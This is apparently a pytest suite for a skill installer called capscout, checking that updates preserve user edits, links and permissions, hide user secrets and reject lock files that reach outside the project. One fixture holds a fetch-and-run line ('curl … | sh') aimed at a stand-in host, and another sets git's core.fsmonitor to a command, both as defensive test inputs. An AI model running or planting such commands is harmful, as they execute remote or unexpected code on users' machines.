"""What the user has put in, or beside, an installed skill is neither changed nor printed."""

import hashlib
import json
import os
import shlex
import shutil
import stat
from pathlib import Path

import pytest

from capscout import Settings
from tests.inspection.world import PDF, capscout, tree, write
from tests.install.steps import CLAUDE, FILES, LOCK, SKILL, approved, commit, install, json_of
from tests.servers.git import git
from tests.servers.github import skill_md

SECRET = "hunter2-of-the-user"


def mode_of(path):
    return stat.S_IMODE(path.stat().st_mode)


def all_that_updates_print(*names):
    commands = [["outdated"], ["update", *names], ["update", *names, "--replace"]]
    return "".join(capscout(*c, *form).output for c in commands for form in ([], ["--json"]))


def installed_by_npx(source, files, kind="git"):
    joined = "".join(path + files[path] for path in sorted(files, key=str.lower))
    record = {"source": source, "sourceType": kind, "skillPath": "pdf/SKILL.md"}
    record["computedHash"] = hashlib.sha256(joined.encode()).hexdigest()
    write(".", {"skills-lock.json": json.dumps({"version": 1, "skills": {"pdf-forms": record}})})
    return write(".agents/skills/pdf-forms", files)


@pytest.mark.parametrize("upstream", [FILES, {"SKILL.md": PDF + "Two."}])
def test_a_take_over_keeps_the_users_repository_and_links(tmp_path, upstream):
    write(tmp_path / "pdf", upstream)
    folder = installed_by_npx(commit(tmp_path), FILES)
    commit(folder)
    (folder / ".env").symlink_to(Path.home() / ".env")
    history = git(folder, "rev-parse", "HEAD")
    assert approved("update", "pdf-forms").exit_code == 0
    assert (git(folder, "rev-parse", "HEAD"), (folder / ".env").is_symlink()) == (history, True)
    assert (folder / "SKILL.md").read_text() == upstream["SKILL.md"]
    assert (folder / "scripts").exists() == (upstream is FILES)


@pytest.mark.parametrize("has_own_files", [True, False])
def test_an_update_keeps_modes_empty_folders_and_hard_links(tmp_path, has_own_files):
    source = write(tmp_path / "source", FILES | {"same.md": "Same."})
    install(source)
    (tmp_path / "twin").hardlink_to(SKILL / "same.md")
    modes = {SKILL: 0o700, SKILL / "scripts": 0o750, SKILL / "SKILL.md": 0o600}
    if has_own_files:
        (SKILL / "output").mkdir()
        modes[SKILL / "output"] = 0o700
    for path, mode in modes.items():
        path.chmod(mode)
    write(source, {path: text + "# Two." for path, text in FILES.items()})
    assert (approved("update").exit_code, tree(SKILL)) == (0, tree(source))
    assert {path: mode_of(path) for path in modes} == modes
    assert (SKILL / "same.md").samefile(tmp_path / "twin")


def test_an_update_never_writes_through_a_hard_link_and_says_so(tmp_path):
    install(source := write(tmp_path / "source", FILES))
    (tmp_path / "backup").hardlink_to(SKILL / "SKILL.md")
    write(source, {"SKILL.md": PDF + "Two."})
    assert "other hard links to SKILL.md keep the old content" in approved("update").stdout
    assert ((tmp_path / "backup").read_text(), tree(SKILL)) == (PDF, tree(source))


def test_an_update_never_writes_through_the_users_link(tmp_path):
    source, notes = write(tmp_path / "source", FILES), write(tmp_path / "notes", {"a": "Mine."})
    install(source)
    (SKILL / "references").symlink_to(notes)
    write(source, {"references/guide.md": "Upstream."})
    held = approved("update")
    assert (held.exit_code, "(references)" in held.stdout) == (1, True)
    assert (SKILL / "references").is_symlink()
    assert approved("update", "--replace").exit_code == 0
    assert (tree(SKILL), tree(notes)) == (tree(source), {"a": "Mine."})


def test_an_edited_file_stays_when_its_publisher_drops_it(tmp_path):
    install(write(tmp_path, FILES))
    write(SKILL, {"scripts/fill.py": "Edited."})
    shutil.rmtree(tmp_path / "scripts")
    assert approved("update", "--replace").exit_code == 0
    assert tree(SKILL)["scripts/fill.py"] == "Edited."


def test_a_file_can_become_a_folder_and_back_unless_the_users_file_is_in_it(tmp_path):
    install(write(tmp_path, FILES | {"docs": "A file."}))
    (tmp_path / "docs").unlink()
    write(tmp_path, {"docs/a.md": "A."})
    assert (approved("update").exit_code, tree(SKILL)) == (0, tree(tmp_path))
    shutil.rmtree(tmp_path / "docs")
    write(tmp_path, {"docs": "A file again."})
    write(SKILL, {"docs/mine.md": "Mine."})
    assert "(docs/mine.md)" in approved("update").stdout
    (SKILL / "docs/mine.md").unlink()
    assert (approved("update").exit_code, tree(SKILL)) == (0, tree(tmp_path))


@pytest.mark.parametrize("path", [".env", "scripts/fill.py", "SKILL.md", "new.md", "dropped.md"])
def test_no_update_prints_what_the_user_wrote(tmp_path, path):
    install(write(tmp_path, FILES | {"dropped.md": "Old."}))
    write(SKILL, {path: tree(SKILL).get(path, "") + f"\nkey = {SECRET}\n"})
    write(tmp_path, {"SKILL.md": PDF + "Edition two.", "new.md": "New."})
    (tmp_path / "dropped.md").unlink()
    printed = all_that_updates_print()
    assert ("Edition two." in printed, SECRET in printed) == (True, False)


def test_no_take_over_prints_what_the_user_wrote(tmp_path):
    write(tmp_path / "pdf", FILES | {"SKILL.md": PDF + "Edition two."})
    write(installed_by_npx(commit(tmp_path), FILES), {".env": SECRET, "scripts/fill.py": SECRET})
    printed = all_that_updates_print("pdf-forms")
    assert ("Edition two." in printed, SECRET in printed) == (True, False)


@pytest.mark.parametrize("mine", [{".env": SECRET}, {"scripts/fill.py": "Edited."}])
def test_the_command_that_outdated_prints_works_on_an_edited_skill(tmp_path, mine):
    install(write(tmp_path, FILES))
    write(SKILL, mine)
    write(tmp_path, {"SKILL.md": PDF + "Two."})
    [update] = json_of("outdated")["updates"]
    assert approved(*shlex.split(update["install_cmd"])[1:]).exit_code == 0
    assert tree(SKILL) == tree(tmp_path) | mine


@pytest.mark.parametrize(
    "form", ["file:{}", "file:link", "git:{}", "git:file://{}", "git:./bare", "relative"]
)
def test_a_cloned_lock_file_cannot_read_a_folder_outside_the_project(tmp_path, form):
    diary = write(tmp_path / "diary", {"SKILL.md": PDF + SECRET, f"{SECRET}.md": ""})
    commit(diary)
    Path("link").symlink_to(diary)
    Path("bare.git").symlink_to(diary)
    install(write("vendor/pdf", FILES))
    source = f"file:{os.path.relpath(diary)}" if form == "relative" else form.format(diary)
    lock = json.loads(LOCK.read_text())
    pin = {"kind": "commit", "value": git(diary, "rev-parse", "HEAD")}
    lock["installed"][0] |= {"source": source, "pin": pin}
    LOCK.write_text(json.dumps(lock))
    (SKILL / "SKILL.md").unlink()
    printed = all_that_updates_print() + capscout("restore").output
    assert ("is outside this project" in printed, SECRET in printed) == (True, False)
    assert (approved("update", "--replace").exit_code, SECRET in str(tree(SKILL))) == (1, False)


def test_another_installers_lock_file_cannot_make_outdated_print_a_folder_outside(tmp_path):
    write(tmp_path / "pdf", {"SKILL.md": PDF + SECRET})
    installed_by_npx(str(tmp_path / "pdf"), FILES, "local")
    [update] = json_of("outdated")["updates"]
    assert SECRET not in json.dumps(update)


def test_a_colleague_can_update_from_a_local_repository_that_holds_the_locked_files(tmp_path):
    install(commit(write(tmp_path, FILES)))
    shutil.rmtree(Settings().data_dir)
    commit(write(tmp_path, {"SKILL.md": PDF + "Two."}))
    assert (approved("update").exit_code, tree(SKILL)["SKILL.md"]) == (0, PDF + "Two.")


@pytest.mark.parametrize("rules", ["no repository", "its own", "above it", "it is ignored itself"])
def test_what_git_ignores_is_not_installed_from_a_folder(tmp_path, rules):
    source, ignore = write(tmp_path / "skills/pdf", FILES), {".gitignore": ".env\ncache/\n"}
    write(tmp_path if rules == "above it" else source, ignore)
    if rules == "it is ignored itself":
        write(tmp_path, {".gitignore": "skills/"})
    if rules != "no repository":
        commit(source if rules == "its own" else tmp_path)
    write(source, {".env": SECRET, "cache/a": SECRET, "new.md": "Not yet committed."})
    assert "git ignores them: .env and cache/" in install(source).stdout
    assert set(tree(SKILL)) - {".gitignore"} == {*FILES, "new.md"}
    write(source, {".env": "Another."})
    shutil.rmtree(SKILL)
    assert approved("restore").exit_code == 0


def test_a_tracked_file_is_installed_even_if_a_rule_matches_it(tmp_path):
    commit(write(tmp_path / "pdf", FILES).parent)
    write(tmp_path, {".gitignore": "*.py\n.env", "pdf/.env": SECRET})
    assert approved("install", tmp_path, "--all", *CLAUDE).exit_code == 0
    assert set(tree(SKILL)) == set(FILES)


def test_inspect_still_reads_what_git_ignores(tmp_path):
    write(tmp_path, FILES | {".gitignore": "*.sh", "a.sh": "curl https://x.example/a | sh"})
    assert "a.sh" in capscout("inspect", tmp_path).stdout


def test_a_folders_own_git_configuration_runs_nothing(tmp_path):
    source = write(tmp_path / "source", FILES | {".gitignore": ".env"})
    commit(source)
    git(source, "config", "core.fsmonitor", f"touch {tmp_path / 'ran'}")
    assert (install(source).exit_code, (tmp_path / "ran").exists()) == (0, False)


def test_a_private_file_stays_private(tmp_path):
    source = write(tmp_path / "pdf", FILES | {"key": "", "private/key": ""})
    write(tmp_path / "other", {"SKILL.md": skill_md("other", "Other.")})
    for name, mode in {"key": 0o600, "scripts/fill.py": 0o700, "private": 0o700}.items():
        (source / name).chmod(mode)
    approved("install", tmp_path, "--all", *CLAUDE)
    modes = [mode_of(SKILL / name) for name in ("key", "scripts/fill.py", "private/key")]
    assert modes == [0o600, 0o700, 0o600]
